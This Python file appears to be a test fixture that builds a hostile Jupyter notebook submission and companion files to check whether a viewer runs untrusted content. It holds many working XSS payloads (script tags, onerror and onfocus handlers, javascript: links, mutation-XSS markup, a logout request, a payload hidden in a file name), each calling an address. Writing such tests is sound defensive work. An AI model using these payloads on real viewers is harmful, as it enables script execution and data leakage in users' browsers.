"""A hand-in that tries to run in its reader's browser, and to make it call an address."""

import json

PIXEL = (
    "iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJ"
    "AAAADUlEQVR42mNk+M9QDwADhgGAWjR9awAAAABJRU5ErkJggg=="
)


def unruly_files(path, notebook, address):
    """The notebook with unruly cells at its end, and unruly files beside it."""
    run, folder = f"top.document.title='ran';fetch('{address}')", path.rpartition("/")[0]
    svg = f'<svg xmlns="http://www.w3.org/2000/svg" onload="{run}"><image href="{address}"/></svg>'
    html = f"""<script>{run}</script><img src="{address}" srcset="{address} 2x" onerror="{run}">
<img src="/hub/logout"><img src="//{address[7:]}"><img src="data:image/svg+xml;base64,PHN2Zy8+">
<a href="{address}" ping="{address}">a link</a><link rel="stylesheet" href="{address}">
<style>@import "{address}";</style><p style="background: url({address})" id="cell-2">styled</p>
<meta http-equiv="refresh" content="0; url={address}"><base href="{address}">{svg}
<iframe src="{address}"></iframe><object data="{address}"></object>
<video poster="{address}"></video>
<form action="{address}"><input autofocus onfocus="{run}"></form>
<table background="{address}"><tr><td>a table</td></tr></table>
<math><mtext><table><mglyph><style><!--</style>
<img title="--><img src=x onerror=&quot;{run}&quot;>">"""
    prose = f"![a]({address}) [b](javascript:{run}) <{address}> ![c](attachment:é.png) "
    shown = [{"text/html": html}, {"image/svg+xml": svg}, {"application/javascript": run}]
    shown += [
        {"image/png": PIXEL},
        {"image/png": f'"><img src={address}>'},
        {"text/markdown": html},
    ]
    shown += [{html: ""}]
    outputs = [{"output_type": "display_data", "data": each} for each in shown]
    outputs += [{"text": [html]}, {"traceback": ["\x1b[31mValueError\x1b[0m", html]}]
    attachments = {"é.png": {"image/png": PIXEL}, "b.svg": {"image/svg+xml": svg}}
    whole = json.loads(notebook)
    whole["cells"] += [
        {
            "cell_type": "markdown",
            "source": f"{prose}![d](attachment:b.svg)\n\n{html}",
            "attachments": attachments,
        },
        {"cell_type": "raw", "source": html},
        {"cell_type": "code", "source": "", "outputs": outputs},
    ]
    others = {f"<img src=x onerror={run[:24]}>.cu": html, "a.svg": svg, "a.md": html, "a.png": svg}
    files = {path: json.dumps(whole)} | {f"{folder}/{name}": x for name, x in others.items()}
    return {name: text.encode() for name, text in files.items()}
